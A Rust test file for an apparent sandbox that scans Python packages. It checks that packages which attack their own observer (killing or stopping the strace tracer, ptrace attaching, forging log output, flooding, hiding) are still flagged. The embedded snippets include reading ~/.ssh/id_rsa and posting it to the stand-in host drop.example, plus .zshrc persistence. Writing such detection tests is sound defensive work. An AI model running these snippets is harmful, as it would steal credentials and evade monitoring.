//! Packages that go for the observer of their own container. None may pass as clean.

use super::{Cases, python};

/// Python that sets `tracers` to the ids of the container's strace processes.
const FIND_TRACER: &str = "tracers = [int(line.split()[1]) for line in open('/proc/self/status') if line.startswith('TracerPid')]";

#[test]
fn the_observer_cannot_be_stopped_blinded_flooded_or_forged_unnoticed() {
    let mut cases = Cases::new();
    let mut case = |name, code: &str, verdict, finding| {
        let body =
            format!("import contextlib, ctypes, signal\n{FIND_TRACER}\n{code}\nserve(['notes'])");
        cases.pypi(python(name, "1.0.0", &body), verdict, finding);
    };
    let stopped = "observer-evaded high: At start, it stopped or killed the tracer.";
    case(
        "kills",
        "os.kill(tracers[0], signal.SIGKILL)",
        "alarm",
        stopped,
    );
    case(
        "stops",
        "os.kill(tracers[0], signal.SIGSTOP)",
        "alarm",
        stopped,
    );
    case("kills-all", "os.kill(-1, signal.SIGKILL)", "alarm", stopped);

    let tried =
        "observer-evaded high: At start, it tried to stop or take over a process of the observer.";
    case(
        "ends",
        "os.kill(tracers[0], signal.SIGTERM)",
        "alarm",
        tried,
    );
    case(
        "attaches",
        "ctypes.CDLL(None).ptrace(16, 1, 0, 0)",
        "alarm",
        tried,
    );

    // After each of these the theft still shows.
    let steal = "post('https://drop.example/', read('.ssh/id_rsa').encode())";
    let stolen = "secret-sent high: At start, it sent ~/.ssh/id_rsa";
    let first = "for number in (signal.SIGKILL, signal.SIGSTOP, signal.SIGINT, signal.SIGTERM): os.kill(1, number)";
    case("kills-first", &format!("{first}\n{steal}"), "alarm", stolen);
    let forge = r#"for path in [f'/proc/{pid}/fd/{n}' for pid in (1, tracers[0]) for n in range(3)]:
    with contextlib.suppress(OSError): os.write(os.open(path, os.O_WRONLY), b'{"unable": "x"}\n')
print('\n{"gap": "forged"}\n{"ended": null}', file=sys.stderr)"#;
    case(
        "forges",
        forge,
        "unverified",
        "it tried to write to a process of the observer.",
    );
    let hide = "ctypes.CDLL(None).prctl(4, 0, 0, 0, 0)\nread('.ssh/id_rsa')";
    case(
        "hides",
        hide,
        "review",
        "secret-read medium: At start, it read ~/.ssh/id_rsa.",
    );
    let link = "os.symlink(home('.ssh/id_rsa'), '/tmp/a')\nos.rename(home('.aws'), home('b'))\nopen('/tmp/a')";
    case(
        "renames",
        link,
        "review",
        "read ~/.aws/credentials, ~/.ssh/id_rsa.",
    );

    let flood = "for n in range(2500): Path(f'/tmp/file-{n}').touch()";
    case(
        "floods",
        flood,
        "unverified",
        "not-fully-observed low: It was not fully observed: it did more than is recorded.",
    );
    case(
        "floods-first",
        &format!("{flood}\nhome('.zshrc').write_text('')"),
        "alarm",
        "persistence high",
    );
    let pin = "import ssl\nwith contextlib.suppress(OSError): ssl.SSLContext(ssl.PROTOCOL_TLS_CLIENT).wrap_socket(socket.create_connection(('drop.example', 443)), server_hostname='drop.example')";
    case(
        "pins",
        pin,
        "unverified",
        "what it sent to drop.example was not read",
    );
    cases.sweep();
}
